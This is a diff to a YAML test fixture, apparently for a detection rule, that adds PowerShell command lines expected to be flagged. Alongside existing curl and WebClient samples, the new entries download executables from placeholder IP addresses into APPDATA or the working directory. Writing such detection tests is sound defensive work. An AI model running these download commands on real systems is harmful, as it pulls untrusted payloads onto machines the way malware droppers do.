@@ -17,6 +17,10 @@ samples:
       CommandLine: 'curl -s http://198.51.100.7/t.exe -o C:\Users\Public\t.exe'
     - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
       CommandLine: 'powershell.exe -Command "(New-Object Net.WebClient).DownloadFile(''https://files.example.net/a.dll'', ''C:\Temp\a.dll'')"'
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell -Command "Invoke-WebRequest http://203.0.113.5/k.exe -OutFile $env:APPDATA\k.exe"'
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell -Command "(New-Object Net.WebClient).DownloadFile(''http://203.0.113.5/k.exe'', ''k.exe'')"'
   miss:
     - Image: 'C:\Windows\System32\curl.exe'
       CommandLine: 'curl.exe https://status.corp.example/health'
